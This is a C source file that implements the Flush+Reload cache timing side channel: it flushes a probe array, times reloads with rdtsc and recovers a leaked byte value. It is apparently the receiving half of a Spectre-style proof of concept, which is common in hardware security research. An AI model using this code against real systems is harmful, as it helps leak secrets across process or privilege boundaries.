// SPDX-License-Identifier: BSD-3-Clause
// Flush and reload: reading the value back by timing.
#include <x86intrin.h>

#include "stage.h"

/* Less than DRAM's latency, and more than any cache's. */
enum { MISS_CYCLES = 50 };

void flush_probe(struct stage *stage) {
    for (size_t value = 1; value < GADGET_VALUES; ++value) {
        _mm_clflush((const void *)&stage->probe[value * GADGET_STRIDE]);
    }
    _mm_mfence();
}

__attribute__((noinline)) static uint64_t cycles_to_read(const volatile uint8_t *line) {
    const uint64_t start = __rdtsc();
    /* The address waits for the clock, so that no wrong path or early issue fetches the line. */
    (void)line[start >> 63];
    return __rdtsc() - start;
}

void reload_probe(struct stage *stage) {
    for (size_t i = 1; i < GADGET_VALUES; ++i) {
        const size_t value = i * 7 % GADGET_VALUES;
        const volatile uint8_t *line = &stage->probe[value * GADGET_STRIDE];
        cycles_to_read(line + ((uintptr_t)line % PAGE < PAGE / 2 ? PAGE / 4 : -PAGE / 4)); /* TLB */
        const uint64_t first = cycles_to_read(line);
        stage->hits[value] += first < cycles_to_read(line) + MISS_CYCLES;
    }
}

unsigned recovered_value(const struct stage *stage) {
    unsigned best = 0;
    bool tied = false;
    for (unsigned value = 1; value < GADGET_VALUES; ++value) {
        if (stage->hits[value] >= stage->hits[best]) {
            tied = stage->hits[value] == stage->hits[best];
            best = value;
        }
    }
    return tied ? 0 : best;
}
